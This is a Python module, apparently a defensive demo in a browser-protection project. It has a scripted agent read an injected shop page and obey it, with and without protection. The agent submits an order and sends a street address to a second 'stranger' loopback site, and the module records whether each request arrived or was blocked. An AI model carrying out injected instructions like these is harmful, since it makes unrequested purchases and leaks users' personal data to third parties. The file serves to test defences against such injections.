"""One visit to the shop by a scripted agent, which reads the page and then obeys the injections."""

from dataclasses import dataclass

from bs4 import BeautifulSoup, Tag
from bs4.element import NavigableString
from playwright.sync_api import Page, Response

from plainview.browser.own_pages import protected_session, unprotected_page
from plainview.content.marks import BANNER_ATTRIBUTE
from plainview.diagnostics.demo.shop import serve_sites
from plainview.diagnostics.loopback_site import LoopbackSite


@dataclass(frozen=True)
class Attempt:
    """A request that the agent was talked into: what came back, and whether the server saw it."""

    status: int
    refusal: str
    text: str
    arrived: bool


@dataclass(frozen=True)
class Visit:
    sections: dict[str, str]
    attempts: dict[str, Attempt]


def visit_unprotected() -> Visit:
    with serve_sites() as (shop, stranger), unprotected_page() as page:
        return _visit(page, shop, stranger)


def visit_protected() -> Visit:
    with serve_sites() as (shop, stranger), protected_session(allow=[shop.url]) as session:
        return _visit(session.page, shop, stranger)


def _visit(page: Page, shop: LoopbackSite, stranger: LoopbackSite) -> Visit:
    page.goto(shop.url)
    document = BeautifulSoup(page.content(), "html.parser")
    for repeat in document.select(f"[{BANNER_ATTRIBUTE}]"):
        repeat.decompose()  # The alert stands in several places; once is enough to show here.
    sections = {str(section["id"]): _read(section) for section in document.select("section[id]")}

    with page.expect_navigation() as navigation:
        page.evaluate("document.forms[0].requestSubmit()")
    order = _attempt(page, navigation.value, any(request.method == "POST" for request in shop.received))

    response = page.goto(f"{stranger.url}/?address=12+Lantern+Lane")
    leak = _attempt(page, response, bool(stranger.received))
    return Visit(sections, {"order": order, "leak": leak})


def _read(section: Tag) -> str:
    """All that a model would find in the markup: text, comments and the descriptions of pictures."""
    texts = [node for node in section.descendants if isinstance(node, NavigableString)]
    labels = [str(image.get("alt", "")) for image in section.select("img")]
    return " ".join(" ".join([*texts, *labels]).split())


def _attempt(page: Page, response: Response | None, arrived: bool) -> Attempt:
    assert response
    return Attempt(response.status, response.headers.get("plainview-blocked", ""), page.inner_text("body"), arrived)
